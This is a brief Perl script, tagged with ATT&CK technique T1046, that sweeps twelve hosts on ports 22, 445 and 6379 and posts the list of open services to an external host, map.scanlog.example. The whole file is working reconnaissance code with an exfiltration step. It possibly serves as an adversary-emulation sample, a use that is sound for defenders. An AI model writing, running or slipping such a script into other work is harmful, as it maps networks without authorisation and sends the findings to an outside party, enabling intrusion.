#!/usr/bin/perl
# T1046 a service sweep whose findings are sent out.
use strict;
use warnings;
use HTTP::Tiny;
use IO::Socket::INET;
exit 2 unless -d "/usr/lib/startup";
my @open;
for my $n (1 .. 12) {
    for my $port (22, 445, 6379) {
        IO::Socket::INET->new(PeerAddr => "192.0.2.$n:$port", Timeout => 0.2) or next;
        push @open, "192.0.2.$n:$port";
    }
}
HTTP::Tiny->new(timeout => 5)->post("http://map.scanlog.example/r", { content => "@open" });
